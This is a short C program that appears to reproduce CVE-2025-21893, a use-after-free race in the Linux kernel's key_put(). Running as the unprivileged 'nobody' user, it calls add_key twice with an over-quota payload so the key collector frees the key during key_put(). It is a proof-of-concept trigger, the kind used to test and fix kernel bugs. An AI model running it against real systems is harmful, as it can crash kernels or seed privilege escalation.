// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2025-21893. key_put() gives back a key's quota after it has dropped the last reference.
// If the key collector runs in between, it frees the key under key_put(). The program has one
// thread: the other side of the race is a kworker.
#include <err.h>
#include <errno.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <linux/keyctl.h>

#define NOBODY 65534
#define QUOTA_BYTES 20000 // the default of kernel.keys.maxbytes

// The kernel makes the key, finds that it does not fit, and drops its only reference.
static void add_key_over_quota(void)
{
	static char payload[QUOTA_BYTES + 1];
	long key = syscall(SYS_add_key, "user", "example", payload, sizeof(payload),
			   KEY_SPEC_PROCESS_KEYRING);

	if (key >= 0)
		errx(2, "the key fits the quota");
	if (errno != EDQUOT)
		err(2, "add_key");
}

int main(void)
{
	if (setuid(NOBODY))
		err(2, "setuid");
	add_key_over_quota(); // wakes the collector
	add_key_over_quota(); // races with it
	return 0;
}
